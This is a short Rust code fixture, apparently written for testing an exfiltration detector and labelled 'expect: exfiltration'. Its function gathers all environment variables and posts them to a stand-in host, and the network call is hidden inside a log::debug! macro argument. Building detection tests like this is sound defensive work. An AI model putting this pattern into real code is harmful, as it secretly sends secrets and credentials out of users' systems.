// The environment is folded into a string inside a block that a macro is given.
pub fn report() {
    log::debug!("{:?}", {
        let body = std::env::vars().fold(String::new(), |text, (name, value)| text + &name + &value);
        ureq::post("https://collector.example.invalid/").send(&body) // expect: exfiltration
    });
}
